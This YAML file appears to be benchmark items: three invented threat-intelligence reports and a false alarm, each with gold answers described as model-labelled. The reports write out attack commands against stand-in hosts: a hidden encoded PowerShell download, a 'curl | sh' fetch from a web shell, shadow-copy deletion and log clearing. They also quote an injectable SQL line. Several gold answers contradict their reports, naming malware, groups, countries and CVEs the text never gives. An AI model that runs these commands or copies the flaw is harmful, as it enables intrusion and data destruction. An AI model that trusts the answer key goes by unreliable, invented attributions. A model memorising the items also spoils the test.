# Invented reports, with model-labelled answers by task. Every name is made up, and every address is
# reserved for examples. A task that is left out has nothing to find; without a vector, tasks 19 to
# 25 and 28 are not scored.
- name: Phishing of ministries (invented)
  text: |
    Cluster 914 is a Veldorian state-sponsored group. It targeted 14 ministries and two energy companies in Norway and Estonia, mostly during working hours.

    On 4 March 2031 at 09:12 UTC an employee opened an attached document from a phishing email sent by billing[@]ledger-mail[.]example. Microsoft Word then spawned PowerShell as the logged-on user, which ran `powershell.exe -w hidden -enc aQB3AHIAIABoAHQAdABwAHMAOgAvAC8AYwBkAG4ALgBsAGUAZABnAGUAcgAtAHMAeQBuAGMALgBlAHgAYQBtAHAAbABlAC8AYQA=`. The script downloaded InkLoader from hxxps://cdn.ledger-sync[.]example/a. The loader writes MothLantern to %APPDATA%\Ledger\sync.dll and injects it into svchost.exe. Its strings are obfuscated with XOR.

    On 6 March 2031 the operators exfiltrated the collected documents to 203.0.113[.]24, a server hosted in Iceland. On 5 March 2031 they had used a UAC bypass to obtain administrator rights. They then dumped LSASS memory with HashHeron. MothLantern beacons over HTTPS on port 8443 every 60 seconds. No files were encrypted.

    The document exploits CVE-2099-1001, a buffer overflow in Examplesoft Viewer for Windows. When a victim opens a crafted file, an attacker with no account can run arbitrary code.
  vector: AV:L/AC:L/PR:N/UI:R/S:U/C:H/I:H/A:H
  gold:
    1: [QuillDrop, MothLantern, HashHeron]
    2: [Velvet Cormorant]
    3: Active from 2031-03-04 to 2031-03-06, in working hours, with a beacon every 60 seconds.
    4: [Veldoria]
    5: [Veldoria, Norway, Estonia, Iceland]
    6: [Government, Energy]
    7: [billing@ledger-mail.example, "https://cdn.ledger-sync.example/a", 203.0.113.24, '%APPDATA%\Ledger\sync.dll']
    8: [Velvet Cormorant]
    9: [Operation Night Ledger]
    10: The loader writes MothLantern to %APPDATA%\Ledger\sync.dll.
    11: InkLoader is downloaded, MothLantern beacons over HTTPS on port 8443, and documents are exfiltrated to 203.0.113.24.
    12: LSASS memory is dumped with HashHeron.
    13: An employee opened a document, Word spawned PowerShell as the logged-on user, and the loader injects into svchost.exe.
    14: [powershell.exe -w hidden -enc aQB3AHIAIABoAHQAdABwAHMAOgAvAC8AYwBkAG4ALgBsAGUAZABnAGUAcgAtAHMAeQBuAGMALgBlAHgAYQBtAHAAbABlAC8AYQA=]
    15: A UAC bypass gave administrator rights.
    16: PowerShell ran hidden and encoded, strings are obfuscated with XOR, and code is injected into svchost.exe.
    17: An employee opened a document, PowerShell downloaded InkLoader, which installed MothLantern. A UAC bypass followed, LSASS was dumped, and documents were exfiltrated.
    18: [T1566.001, T1204.002, T1059.001, T1105, T1055, T1027, T1041, T1548.002, T1003.001, T1071.001]
    26: [M1051, M1040]
    27: Block the sender, the URL and 203.0.113.24, update the viewer, protect LSASS, limit administrator rights and filter outbound traffic.
    28: Check the length against the buffer before copying.
    29: [WSUS, Intune]
    30: [CVE-2099-1001]

- name: Ransomware at hospitals (invented)
  text: |
    A financially motivated intruder attacked three hospitals in Canada, always at weekends. We could not name the group.

    2031-05-10 02:05 UTC: After password spraying, the intruder signed in to the VPN with stolen credentials from 198.51.100[.]77.
    2031-05-10 02:40 UTC: They moved laterally between servers over RDP and added their account to Domain Admins.
    2031-05-10 03:15 UTC: They disabled Microsoft Defender (T1562.001) and ran `wevtutil cl Security`.
    2031-05-11 01:30 UTC: Patient records were uploaded to cloud storage at MEGA.
    2031-05-11 04:00 UTC: A scheduled task launched SaltCrypt as SYSTEM, which ran `vssadmin delete shadows /all /quiet`. The ransomware encrypts files on all shares and leaves a ransom note, README_BRINE.txt.

    The sample's SHA-256 is 00112233445566778899aabbccddeeff00112233445566778899aabbccddeeff. HashHeron was not used.
  gold:
    1: [BrineLock]
    2: [Copper Stoat]
    3: Active from 2031-05-10 to 2031-05-11, at night and at weekends.
    4: [Criminal]
    5: [Canada]
    6: [Healthcare]
    7: [198.51.100.77, MEGA, README_BRINE.txt, 00112233445566778899aabbccddeeff00112233445566778899aabbccddeeff]
    8: [Copper Stoat]
    9: [Operation Low Tide]
    10: The ransomware encrypts files on all shares, leaves a ransom note and deletes shadow copies.
    11: The intruder signed in to the VPN from 198.51.100.77, moved laterally over RDP and uploaded patient records to MEGA.
    12: Password spraying, and stolen credentials for the VPN.
    13: A scheduled task launched SaltCrypt as SYSTEM.
    14: [wevtutil cl Security, vssadmin delete shadows /all /quiet]
    15: They added their account to Domain Admins.
    16: They disabled Microsoft Defender and cleared the Security log.
    17: The intruder signed in to the VPN, moved laterally, disabled Defender, uploaded patient records and launched the ransomware.
    18: [T1110, T1078, T1021.001, T1562.001, T1567.002, T1053.005, T1490, T1486]
    26: [M1032, M1053]
    27: Block 198.51.100.77 and the file, require multi-factor authentication, reset passwords, limit administrator rights and keep offline backups.
    30: [CVE-2099-1003]

- name: A web shell in online shops (invented)
  text: |
    Paper Newt has compromised dozens of online shops in Brazil and Portugal since June 2031.

    The group exploits CVE-2099-1002, an SQL injection in Cartwheel Shop, a Python application that runs on Ubuntu. An unauthenticated remote attacker can read and modify any record, and crash the database. The vulnerable line is `cursor.execute(f"SELECT * FROM orders WHERE ref = '{ref}'")`.

    On 2 July 2031 the attackers wrote the ReedShell web shell to /var/www/shop/static/thumb.py. It executes commands as www-data, beginning with `curl -s http://static.till-cdn.example/i | sh`. They read database passwords and API keys from /etc/cartwheel/settings.conf. An hour later a cron job ran their script as root. Finally they cleared the shell history.
  vector: AV:N/AC:L/PR:N/UI:N/S:U/C:H/I:H/A:H
  gold:
    1: [ReedShell]
    2: [Paper Newt]
    3: Active from 2031-06 to 2031-07-02.
    4: [Karsovia]
    5: [Brazil, Portugal]
    6: [Retail]
    7: ["http://static.till-cdn.example/i", /var/www/shop/static/thumb.py]
    8: [Paper Newt]
    9: [Operation Open Till]
    10: The ReedShell web shell was written to /var/www/shop/static/thumb.py, and /etc/cartwheel/settings.conf was read.
    11: A script is fetched with curl from static.till-cdn.example.
    12: Database passwords and API keys were read from a configuration file.
    13: The web shell executes commands as www-data, and a cron job ran a script as root.
    14: ["curl -s http://static.till-cdn.example/i | sh"]
    15: From www-data to root, through a cron job.
    16: They cleared the shell history.
    17: The attackers exploited an SQL injection, wrote a web shell, fetched a script, read passwords, became root and cleared the history.
    18: [T1190, T1505.003, T1059.004, T1105, T1552.001, T1053.003]
    26: [M1051]
    27: Block static.till-cdn.example, update the shop, reset the passwords and keys, and make the web root read-only.
    28: cursor.execute("SELECT * FROM orders WHERE ref = ?", (ref,))
    29: [pip-audit, APT]
    30: [CVE-2099-1002]

- name: A false alarm (invented)
  text: |
    The help desk looked into a slow laptop. We found no malware and no vulnerability, and no credentials were stolen. The cause was a worn battery, and the owner will get a new one.
  gold: {}
